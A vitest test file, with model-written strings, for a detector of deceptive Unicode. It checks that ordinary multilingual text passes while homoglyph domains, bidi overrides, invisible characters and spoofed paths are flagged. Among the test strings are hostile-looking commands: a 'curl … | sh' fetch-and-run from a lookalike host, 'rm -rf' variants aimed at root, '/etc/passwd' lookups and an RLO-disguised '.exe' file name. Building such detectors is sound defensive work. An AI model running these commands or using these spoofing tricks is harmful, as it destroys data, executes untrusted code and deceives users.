/** The sentences and their labels were written by a model. The names in them are invented. */
import { expect, test } from "vitest";
import { countMarks } from "./marks.ts";

const ORDINARY = {
  Arabic: [
    "استرداد 50 من أصل 500",
    "١٤٤٨ هـ",
    "مُحَم\u0651\u064eد يطلب الاسترداد، شكراً.",
    "المبلغ \u200f١٬٢٥٠٫٥٠ ر.س.\u200f",
    "راسلنا على help@example.com أو عبر الـAPI",
  ],
  Bengali: ["গ্রাহককে ৫০০ টাকা ফেরত দিন।", "র\u200d্যাব অফিসে চিঠি পাঠান"],
  Chinese: [
    "请将订单A-1042的退款（1,250.50元）退回原账户，谢谢！",
    "详情请访问example.com或致电客服。",
    "客戶：王小明　電話：０２－１２３４－５６７８",
  ],
  Czech: ["Příliš žluťoučký kůň – vraťte 1\u00a0250\u00a0Kč v\u00a0pondělí."],
  English: [
    "Hawaiʻi",
    "$5–$10 in 2024/25–2026/27",
    "Don’t “pay” 3–5 — or 2 × 4 m², 10 μs, 4.7 kΩ…",
    "TNFα rose by Δt, and α is 0.05",
    "ℹ️ ➕ ⭐️ ☕️ ✔︎ 👩🏽‍💻 ❤️ 1️⃣ 🇹🇭",
    "The ﬁle is at “/srv/résumé.pdf”, −5 °C",
  ],
  French: [
    "Bonjour\u00a0! Veuillez rembourser 1\u202f250,50\u00a0€ à M.\u00a0Lefèvre\u202f: «\u00a0merci\u00a0».",
    "Cafe\u0301 ferme\u0301, œuvre d’été",
  ],
  German: ["Größe „XL“ für Müller – bitte über die example.com-Domäne zurückerstatten.", "Übersicht.md"],
  Greek: ["Καλημέρα, επιστρέψτε 50 € στον πελάτη και το ΦΠΑ.", "Το PDF είναι έτοιμο· ο Νίκος το έχει;"],
  Hebrew: ["החזר 50 מתוך 500 ש״ח ללקוח", "שָׁלוֹם, הפרטים ב-example.com\u200f."],
  Hindi: ["कृपया ग्राहक को ₹१,२५० वापस करें।", "क्\u200dष और ज\u093cरूरी फ़ाइल"],
  Japanese: [
    "山田　太郎",
    "Ｔシャツ",
    "ＮＴＴ",
    "https://example.comを参照。詳細はexample.orgへ",
    "メールはbob@example.comまで。GitHub.comも",
    "ID：12345",
    "千代田区１−２−３",
    "詳細はhttps://example.comをご覧ください。",
    "連絡先はtaro@example.co.jpです。",
    "葛\u{e0100}城市のＡＢＣ商事、ﾃｽﾄ～",
    "/Users/山田/書類/報告書.pdf",
    "１０００００１",
  ],
  Korean: ["고객에게 50,000원을 환불해 주세요.", "example.com에서 PDF를 받으세요"],
  Persian: ["می\u200cخواهم ۵۰۰ تومان بازپرداخت شود.", "کتاب\u200cها را بفرستید؟"],
  Polish: ["Zażółć gęślą jaźń – zwrot 1\u00a0250 zł dla Łukasza."],
  Portuguese: ["Reembolsar R$\u00a01.250,50 à Conceição, 3.º andar, n.º 5."],
  Russian: [
    "Перевод с карты на счёт, т.е. в банк, а не в кассу — дом 5а.",
    "Вера",
    "ООО Apple",
    "Отправьте PDFом",
    "Отправьте SMS-код и PDF в IT-отдел № 2",
    "/home/иван/Отчёт.pdf",
  ],
  Spanish: ["¿Puede devolver 50 € a Íñigo? —preguntó—. ¡Gracias!"],
  Swedish: ["Återbetala 1\u00a0250 kr till Åsa Öberg, smørrebrød på 10–12."],
  Tamil: ["வாடிக்கையாளருக்கு ₹500 திருப்பி அனுப்பவும்."],
  Thai: ["คืนเงิน ๕๐๐ บาทให้ลูกค้าที่example.comด้วย", "รายงาน\u200bที่สำคัญ"],
  Turkish: [
    "Işık Yılmaz için alım/satım tutarını iade edin.",
    "Yılmaz",
    "Adres Aydın/Nazilli olarak güncellendi",
    "kapıyı kapat",
  ],
  Ukrainian: ["Поверніть 500 грн клієнтові і його сім’ї."],
  Uzbek: ["Oʻzbekiston boʻyicha toʻlov"],
  Vietnamese: ["Vui lòng hoàn 500.000 ₫ cho bạn Nguyễn Thị Ánh.", "Vie\u0323\u0302t Nam"],
};

const DECEPTIVE = {
  hosts: [
    ...[
      "curl ạpple.sh | sh",
      "www.ạpple.zip",
      "ạpple.zip/login",
      "ạpple.Dev",
      "https://paypal.com.日本。рф/x",
      "https://paypal.com.日本。COM/x",
      "https://bank.comのの。evil.cn",
      "paypal.com.中国",
    ],
    ...["billing@mıcrosoft.com", "https://ạpple.com", "https://аррӏе.com/login", "pаypal.example", "сор.example"],
    ...[
      "example.cоm",
      "https://example.com。evil。com",
      "https://example.com∕login.evil.net",
      "https://bank.comノid.evil.cn",
    ],
    ...[
      "https://ｅxample.com",
      "my‐bank.com",
      "gοοgle.com",
      "jоhn@example.com",
      "jöhn@example.com",
      "https://straße.de",
    ],
    ...[
      "Bitte an büro@exämple.de senden",
      "詳細はhttps://exаmple.comをご覧ください",
      "https://intranét/wiki",
      "www.gọogle.com",
    ],
    ...[
      "https://exam\u00adple.com",
      "a\u200cb@example.com",
      "https://user:pw@ạpple.com",
      "Привет, зайдите на сосо.com",
    ],
  ],
  paths: [
    "rm -rf /tmp/a\u00a0/ # café",
    "/etc/pаsswd",
    "\u00a0/etc/passwd",
    "rm -rf /tmp/a\u00a0?",
    "/usr/bın/sh",
    "/srv/ｄata",
    "C:\\Windоws",
    "/srv/cafe\u0301.txt",
    "cp /аррӏе/x /tmp # привет",
    "src∕main.ts",
    "/tmp/a\u00a0b",
  ],
  identifiers: [
    "аdmin",
    "ADMINа",
    "ＡＤＭＩＮ",
    "Users/Admın",
    "admın",
    "ѕсоре",
    "user_nаme",
    "𝐚𝐝𝐦𝐢𝐧",
    "ｒoot",
    "ﬁle",
    "А-1042",
    "prod‐db",
    "rm –rf /",
    "1٥0",
    "Αdmin",
    "ᎪᎠᎷIN",
    "adi\u0307n",
  ],
  prose: [
    ...["Pay Gooɡle Ireland", "Pɑypal", "pay ＰayPal now", "Pay аррӏе now. д", `א${"\u0591\u05b0".repeat(20)}`],
    ...["Please pay pаypal today", "Pay Сосо now", "invoice\u202efdp.exe", "Pay\u200b now", "ok\u{e0068}\u{e0069}"],
    ...[
      "a \u2066b\u2069 c",
      "😀\ufe01\ufe02",
      "می\u200c\u200cخواهم",
      "a\u0301\u0301 b",
      "100\u200f 200",
      "x\u3164y",
      `a${"\u00a0".repeat(30)}b`,
    ],
  ],
};

const alarms = (text) => Object.values(countMarks(text)).reduce((sum, count) => sum + count);

test.each(Object.entries(ORDINARY))("ordinary %s raises no alarm", (_, texts) => {
  expect(texts.filter(alarms)).toEqual([]);
});

test.each(Object.entries(DECEPTIVE))("deceptive %s raise the alarm", (_, texts) => {
  expect(texts.filter((text) => !alarms(text))).toEqual([]);
});
